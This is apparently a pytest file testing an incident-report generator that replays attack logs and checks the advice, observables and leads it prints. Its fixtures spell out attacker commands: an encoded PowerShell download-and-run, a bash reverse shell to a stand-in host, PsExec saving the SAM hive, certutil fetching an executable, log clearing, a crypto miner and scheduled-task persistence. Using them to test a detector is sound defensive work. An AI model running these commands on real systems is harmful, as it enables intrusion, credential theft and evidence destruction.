"""A report's advice fits its contents, a cut list says so, and a replay's best questions are its leads."""

import base64
import html
import re
from typing import get_args

import pytest

from agent.detection.evidence import TraceKind
from agent.report import files, leads
from agent.report import story as story_module
from tests.support.running import command, json_lines
from tests.support.runs import implant
from tests.support.stories import BEGAN, Story

SYSTEM = "C:\\Windows\\System32"


@pytest.fixture(params=["html", "md"])
def report(request, tmp_path):
    def of(*stories, options=()):
        (tmp_path / "log.jsonl").write_bytes(b"".join(story.lines() for story in stories))
        path = tmp_path / f"report.{request.param}"
        command("replay", tmp_path / "log.jsonl", "--report", path, *options)
        markup = r"<style>.*?</style>|<[^>]+>" if request.param == "html" else "`"
        return " ".join(html.unescape(re.sub(markup, "", path.read_text(), flags=re.DOTALL)).split())

    return of


def psexec(arguments):
    story = Story()
    story.start("C:\\Tools\\PsExec.exe", f"{arguments} -accepteula -s reg save HKLM\\SAM a.hiv")
    service = story.start("C:\\Windows\\PSEXESVC.exe", "", story.running(f"{SYSTEM}\\services.exe", 600))
    story.start(f"{SYSTEM}\\reg.exe", "save HKLM\\SAM a.hiv", service)
    return story


def test_psexec_is_a_move_only_if_it_names_another_computer(report):
    local, remote = report(psexec("")), report(psexec("\\\\files-2"))
    assert "run on the host itself" in local and "reached into another" not in local
    assert "Examine the other end: files-2" in remote and "on the host itself" not in remote


def test_decoded_commands_are_recommended_only_where_there_are_some(report):
    script = base64.b64encode("iex (iwr http://files.example/a)".encode("utf-16-le")).decode()
    encoded = report(Story().run(f"powershell -nop -w hidden -enc {script}"))
    plain = report(Story().run("regsvr32 /s /u /i:a.sct scrobj.dll"))
    assert "Read the decoded commands" in encoded and "Decoded commands" in encoded
    assert "Activity was disguised" in plain and "decoded commands" not in plain.lower()


def test_a_reverse_shell_s_domain_is_to_be_blocked(report):
    told = report(Story(windows=False).run("bash -c 'bash -i >& /dev/tcp/gate.example/4444 0>&1'"))
    assert "Block these, unless they are your own: gate.example" in told
    assert "gate.example" in told.partition("Observables")[2]
    unknown = report(Story(windows=False).run("bash -c 'bash -i >& /dev/tcp/$H/4444 0>&1'"))
    assert "Block" not in unknown and "Suspect code was run" in unknown


@pytest.mark.parametrize(
    ("typed", "said", "unsaid"),
    [
        ("wevtutil cl Security", "Logs were cleared", "Turn them on"),
        ("schtasks /create /tn a /sc onlogon /tr C:\\Users\\Public\\a.bat", "A scheduled task", "A service"),
        ("xmrig -o stratum+tcp://pool.example:3333 --donate-level 1", "such as mining", "backups"),
    ],
)
def test_advice_goes_by_what_was_done(report, typed, said, unsaid):
    told = report(Story().run(typed))
    assert said in told and unsaid not in told


def test_an_incident_that_is_not_told_gets_advice_that_points_to_no_list(report, monkeypatch):
    monkeypatch.setattr(files, "MOST_INCIDENTS_TOLD", 1)
    told = report(Story("a").dump_hashes(), Story("b").run("certutil -urlcache -f http://203.0.113.9/a.exe a.exe"))
    assert "The first 1 are told in full" in told and "for where it connected" in told and "Block" not in told


def test_a_list_of_files_says_when_it_is_not_whole(report, tmp_path):
    state = ("--state", tmp_path / "state")
    told = report(Story().encrypt(200), options=state)
    (incident,) = json_lines(command("incidents", "--json", *state).stdout)
    shown = command("incidents", "show", incident["id"], *state).stdout
    assert "keeps only some files" in told and "keeps only some files" in shown
    assert "keeps only some" not in report(Story().dump_hashes())


def test_the_terminal_shows_what_a_sample_left(tmp_path):
    (tmp_path / "run.json").write_bytes(implant().bytes())
    state = ("--state", tmp_path / "state")
    command("replay", tmp_path / "run.json", *state)
    (incident,) = json_lines(command("incidents", "--json", *state).stdout)
    assert "vq7-once" in command("incidents", "show", incident["id"], *state).stdout.partition("To block")[2]


def test_a_replay_with_questions_alone_lists_them_with_repeats_folded(report):
    told = report(*(Story(host).doubtful() for host in "abc"), Story("d").doubtful("Other"))
    assert "found no incident, but has 1 lead" in told and "4 times on 4 hosts" in told
    assert told.count("sc.exe create Sync") == told.count("sc.exe create Other") == 1 and "left out" not in told


def test_a_lead_near_an_attack_comes_first_and_the_rest_are_counted(report, monkeypatch):
    monkeypatch.setattr(leads, "MOST_LEADS", 1)
    far, near = Story("far").doubtful(), Story("desk", began=BEGAN + 3000).run("pktmon start --capture", False)
    alone = report(far, near)
    assert "1 less likely question is left out" in alone
    attacked = "desk" if "sc.exe" in alone else "far"
    told = report(Story(attacked, began=BEGAN - 500).dump_hashes(), far, near).rpartition("Leads")[2]
    assert f"{attacked} " in told and "near incident" in told


def test_leads_are_those_of_this_replay(report, tmp_path):
    state = ("--state", tmp_path / "state")
    report(Story("earlier").doubtful(), options=state)
    told = report(Story("later").doubtful(), options=state)
    assert "later sc.exe" in told and "earlier" not in told and "2 times" not in told


def test_a_story_lists_every_kind_of_observable():
    assert set(story_module._TRACE_NOUNS) == set(get_args(TraceKind))
